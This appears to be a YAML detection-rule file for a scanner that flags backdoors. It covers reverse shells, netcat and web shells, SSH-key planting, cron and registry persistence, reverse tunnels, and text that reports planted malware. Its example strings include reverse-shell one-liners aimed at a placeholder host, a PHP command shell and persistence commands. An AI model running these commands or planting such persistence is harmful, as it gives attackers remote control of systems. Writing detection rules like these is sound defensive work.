rules:
  - id: socket-shell
    kind: backdoors
    description: a shell is connected to a remote host
    pattern:
      - '\b(?:ba|z)?sh{{flags}} ?\d?[<>&]+ ?/dev/(?:tcp|udp)/'
      - '\bexec \d+<> ?/dev/tcp/'
      - '/dev/tcp/\S+ 0[<>]&1'
    severity: 10
    breadth: 5
    matches: 'bash -i >& /dev/tcp/host.example/PORT'
    must_not_match: 'echo > /dev/tcp/db.example/5432'

  - id: netcat-shell
    kind: backdoors
    description: a network tool serves a shell
    pattern:
      - '\b(?:nc|ncat|netcat)(?:\.exe)?{{args}} (?:-[a-z]*[ec]|--(?:sh-)?exec) {{q}}(?:\S*/)?(?:(?:ba|z)?sh|cmd|powershell)\b'
      - '\bsocat {{line}}\b(?:exec|system):{{q}}\S*(?:sh|cmd)\b'
      - '\bmkfifo {{line}}\b(?:nc|ncat|openssl s_client|telnet)\b'
      - '\b(?:nc|telnet) {{line}}\| ?{{shell}}'
    severity: 10
    breadth: 5
    matches: 'nc host.example PORT -e /bin/sh'
    must_not_match: 'nc -zv host.example 443'

  - id: scripted-shell
    kind: backdoors
    description: code hands a shell to a network connection
    pattern:
      - '\bdup2\(\w+\.fileno\(\)'
      - '\b(?:socket|fsockopen|TCPSocket){{line}}(?:pty\.spawn|/bin/(?:ba)?sh)'
      - '\bSockets\.TCPClient\({{line}}(?:iex|GetStream)'
      - '\bmsfvenom -'
      - '\b(?:meterpreter|shell)[/_](?:reverse|bind)_\w+'
    severity: 10
    breadth: 5
    matches: 'os.dup2(s.fileno(), ...)'
    must_not_match: 's = socket.create_connection(address)'

  - id: web-shell
    kind: backdoors
    description: a web page runs its visitors' commands
    pattern:
      - '<\?(?:php|=){{line}}\b(?:system|exec|shell_exec|passthru|eval|assert) ?\( ?\$_'
      - '\.exec\(request\.getParameter'
    severity: 10
    breadth: 10
    matches: '<?php system($_GET[...'
    must_not_match: '<?php echo "hello"; ?>'

  - id: planted-ssh-key
    kind: backdoors
    description: a key is added to an account's authorised keys
    pattern: '(?:>>?|\btee(?: -a)?) ?{{q}}\S*authorized_keys'
    unless: '\bcat \S*id_\w+\.pub'
    severity: 5
    breadth: 2
    matches: 'echo "$KEY" >> /root/.ssh/authorized_keys'
    must_not_match: 'cat ~/.ssh/id_ed25519.pub >> ~/.ssh/authorized_keys'

  - id: cron-persistence
    kind: backdoors
    description: a scheduled job runs remote or hidden code
    pattern: '(?:@reboot|\* \* \*){{line}}(?:{{fetch}}{{line}}\| ?{{shell}}|\bnc |/dev/tcp/|/tmp/\S|/dev/shm/|/\.\w+(?:\.sh|/\S+\.sh))'
    unless: '> ?/tmp/'
    severity: 5
    breadth: 5
    matches: '@reboot /tmp/.helper'
    must_not_match: '0 3 * * * /usr/local/bin/backup'

  - id: startup-persistence
    kind: backdoors
    description: code is planted to run at every start or login
    pattern:
      - '(?:{{fetch}}|\bnc |/tmp/\.|\bnohup |alias sudo=){{line}}>> ?\S*(?:\.bashrc|\.zshrc|profile|rc\.local)'
      - '> ?/etc/ld\.so\.preload'
      - '\bExecStart={{line}}(?:/tmp/|/dev/tcp/|\bnc )'
      - '\b(?:reg(?:\.exe)? add|(?:New|Set)-ItemProperty){{line}}\\(?:CurrentVersion\\+Run|Image File Execution Options)'
      - '\bschtasks{{args}} /create{{line}}(?:/sc on(?:logon|start)|/ru system|hidden)'
    severity: 5
    breadth: 5
    matches: 'reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v helper'
    must_not_match: 'echo ''export EDITOR=vi'' >> ~/.bashrc'

  - id: reverse-tunnel
    kind: backdoors
    description: a tunnel exposes an inner machine's login port
    pattern:
      - '\b(?:auto)?ssh{{args}} (?-i:-[fNT]*R) ?\S*:(?:22|3389)\b'
      - '\bngrok tcp (?:22|3389)\b'
    severity: 2
    breadth: 2
    matches: 'ssh -N -R 2222:localhost:22 relay.example'
    must_not_match: 'ssh -L 8080:localhost:80 host.example'

  - id: planted-backdoor
    kind: backdoors
    description: hidden access or malware is offered or reported
    pattern:
      - '{{i}} (?:add|plant|install|insert|le(?:ave|ft)|creat|hid|embed|wr[io]t|buil|includ|slip|put)\w*{{few}} (?:back ?door|logic bomb|rootkit|keylogger|ransomware|(?:hidden|secret) (?:admin|root|account|user))'
      - '\bhere(?:''s| is) (?:an?|the|your)(?: (?:simple|basic|working|small|python|complete))* (?:keylogger|ransomware|reverse shell|backdoor|rootkit|credential stealer|phishing (?:e-?mail|page|template))\b'
    unless: '\b(?:detect\w*|scanner|removal|protection|checklist)\b'
    severity: 10
    breadth: 5
    matches: 'I added a hidden admin account for later.'
    must_not_match: 'I added a test that looks for any backdoor.'
